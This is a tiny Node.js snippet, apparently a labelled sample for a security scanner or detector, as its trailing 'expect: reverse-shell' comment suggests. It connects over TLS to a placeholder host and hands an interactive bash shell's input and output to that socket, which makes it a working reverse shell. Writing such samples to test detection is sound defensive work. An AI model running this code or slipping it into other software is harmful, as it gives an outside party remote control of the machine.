// A socket is the input and output of a shell.
const socket = require('tls').connect({ host: 'peer.example.invalid', port: 9 }, () => {
  require('child_process').spawn('/bin/bash', ['-i'], { stdio: [socket, socket, socket] }); // expect: reverse-shell
});
